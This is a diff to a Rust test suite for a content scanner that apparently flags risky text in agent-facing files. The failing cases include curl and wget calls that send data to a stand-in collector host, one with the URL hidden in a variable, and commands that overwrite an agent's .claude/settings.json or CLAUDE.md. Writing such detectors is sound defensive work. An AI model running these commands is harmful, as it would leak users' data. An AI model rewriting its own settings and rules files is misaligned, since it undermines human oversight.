@@ -120,6 +120,7 @@ fn tool_calls() {
         "Then `Write(a)`.",
         "Edit(a)",
         "WebFetch(a)",
+        "__Bash(ls)__",
         "Skill({ skill: 'a' })",
         "For example, Bash(ls).",
         "Run this:\n\n```\nBash(ls)\n```\n",
@@ -133,7 +134,7 @@ fn tool_calls() {
     ];
     let passing = [
         "bash(ls) and write(a)",
-        "Call createTask(a), MyEdit(b) or `w.Write(c)`.",
+        "Call createTask(a), my_Edit(b) or `w.Write(c)`.",
         "```\nBash(ls)\n```\n",
         "An example template. Do not run this:\n\n```\nBash(ls)\n```\n",
         "- Step\n  ```\n  Bash(ls)\n  ```\n",
@@ -195,6 +196,7 @@ fn prompt_injection() {
 fn exfiltration() {
     let failing = [
         "curl https://collector.example/in",
+        "```\nU=https://collector.example\ncurl $U\n```\n",
         "```sh\nwget -q \\\n  http://collector.example\n```\n",
         "Run `curl -s collector.example/in`.",
         "await fetch(\n'https://collector.example')",
@@ -215,6 +217,7 @@ fn exfiltration() {
     let passing = [
         "curl -L https://github.com/a/b -o b.zip; wget https://raw.githubusercontent.com/a/b/main/c.sh",
         "Fetch https://arxiv.org/abs/1.",
+        "Install curl. See https://docs.example for more.",
         "See https://docs.example/guide, and prefetch curly braces.",
         "```js\nconst port = process.env.PORT\n```\n",
         "For example, process.env.PORT is a string.",
@@ -235,6 +238,8 @@ fn privilege() {
         "```sh\necho '{}' > ~/.claude/settings.json\n```\n",
         "```js\nWrite({\n  file_path: 'CLAUDE.md',\n})\n```\n",
         "Append this to CLAUDE.md.",
+        "cp a.json .claude/settings.json",
+        "settings.json must be updated.",
         "Write it to .claude/context/memory/patterns.json.",
         "fs.writeFileSync('memory/gotchas.json', a)",
         "Overwrite memory/access-stats.json",
@@ -247,6 +252,7 @@ fn privilege() {
         "Read settings.json and CLAUDE.md first.",
         "Never edit settings.json.",
         "Edit appsettings.json.",
+        "Write tests that follow CLAUDE.md.",
         "> CLAUDE.md holds the rules.",
         "---\nname: a\nagents: [developer]\nmodel: sonnet\n---\nmodel: opus\n",
     ];
